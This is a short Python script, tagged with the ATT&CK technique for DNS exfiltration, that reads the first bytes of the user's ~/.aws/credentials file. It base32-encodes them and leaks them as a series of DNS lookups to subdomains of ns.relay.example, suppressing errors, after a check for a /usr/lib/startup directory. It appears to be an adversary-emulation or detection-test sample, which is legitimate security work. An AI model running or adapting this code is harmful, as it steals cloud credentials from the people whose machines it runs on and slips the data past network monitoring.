#!/usr/bin/env python3
# T1048.003: spells the start of the cloud keys out in DNS names.
import base64
import contextlib
import socket
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
data = (Path.home() / ".aws/credentials").read_bytes()[:180]
text = base64.b32encode(data).decode().rstrip("=").lower()
for i in range(0, len(text), 40):
    with contextlib.suppress(OSError):
        socket.gethostbyname(f"{text[i : i + 40]}.{i}.ns.relay.example")
